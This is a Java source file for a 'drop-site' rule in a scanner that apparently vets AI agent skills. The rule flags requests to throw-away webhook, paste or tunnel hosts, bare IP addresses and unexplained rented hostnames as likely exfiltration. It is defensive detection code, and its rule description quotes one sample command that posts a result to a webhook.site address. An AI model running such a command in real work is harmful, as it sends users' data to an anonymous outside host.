package dev.skillmoat.scan.rules;

import static dev.skillmoat.scan.Severity.HIGH;
import static dev.skillmoat.scan.Severity.LOW;

import dev.skillmoat.scan.RuleInfo;
import dev.skillmoat.scan.behaviour.Act;
import dev.skillmoat.scan.behaviour.Behaviour;
import dev.skillmoat.scan.behaviour.Destination;
import dev.skillmoat.scan.behaviour.Destination.Kind;
import dev.skillmoat.scan.behaviour.Purpose.Topic;
import dev.skillmoat.scan.judge.Facts;
import dev.skillmoat.scan.judge.Findings;
import dev.skillmoat.scan.judge.Owasp;
import dev.skillmoat.scan.judge.Rule;
import java.util.ArrayList;
import java.util.List;

final class DropSite extends Rule {

  DropSite() {
    super(
        new RuleInfo(
            "drop-site",
            "exfiltration",
            HIGH,
            Owasp.MALICIOUS_SKILL,
            "Talks to a throw-away webhook, paste or tunnel host, or to a bare IP address.",
"""
Anyone can have such an address in seconds, with no name attached, which is why \
stolen data and second stages go through them. Declaring the host does not clear it. \
A free hosting name that receives data, and that the skill does not explain, is high as well.\
""",
            "curl -d \"$result\" https://webhook.site/0a1b2c",
            "Do not load this skill unless the address is your own."));
  }

  @Override
  public void check(Facts facts, Findings findings) {
    // An address that the scan could not follow may be the one that the skill keeps in its
    // settings.
    List<Behaviour> requests = new ArrayList<>(facts.of(Act.REQUEST));
    boolean unfollowed =
        requests.stream()
            .anyMatch(request ->
                request.context().runs() && request.destination().kind() == Kind.UNKNOWN);
    for (Behaviour named :
        facts.purpose().isAbout(Topic.SECURITY)
            ? List.<Behaviour>of()
            : facts.of(Act.NAME_DROP_SITE)) {
      if (unfollowed || (!named.context().runs() && named.destination().kind() == Kind.DROP_SITE)) {
        requests.add(named);
      }
    }
    for (Behaviour request : requests) {
      Destination place = request.destination();
      if (place.kind() == Kind.DROP_SITE) {
        findings.report(
            this,
            request,
            facts.excused(HIGH, request, Topic.TUNNELLING, Topic.SECURITY),
            "talks to the throw-away host " + place.host());
      } else if (place.kind() == Kind.BARE_ADDRESS && !facts.isAllowed(place)) {
        findings.report(
            this,
            request,
            facts.excused(HIGH, request, Topic.SECURITY),
            "talks to the bare address " + place.host());
      } else if (place.kind() == Kind.RENTED
          && !facts.explains(place)
          && !facts.isOwnBackend(request)) {
        findings.report(
            this,
            request,
            request.data().isEmpty() ? LOW : HIGH,
            "talks to " + place.host() + ", a name that anyone can rent");
      }
    }
  }
}
